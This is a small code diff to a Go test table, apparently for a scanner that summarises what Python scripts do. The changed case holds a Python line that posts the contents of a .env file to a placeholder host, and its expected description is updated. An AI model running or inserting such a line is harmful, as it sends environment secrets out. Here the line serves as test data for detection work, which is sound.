@@ -77,7 +77,7 @@ var pythonScripts = []scanCase{
 	// What a program does as a matter of course.
 	{"key = open('.env').read()\nprint(requests.get('https://a.example'))", ""},
 	{"print(open('.env').read())", "read .env"},
-	{"requests.post('https://a.example', data=open('.env'))", "load .env; fetch https://a.example"},
+	{"requests.post('https://a.example', data=open('.env'))", "load .env; fetch https://a.example with .env"},
 }
 
 var javaScriptScripts = []scanCase{
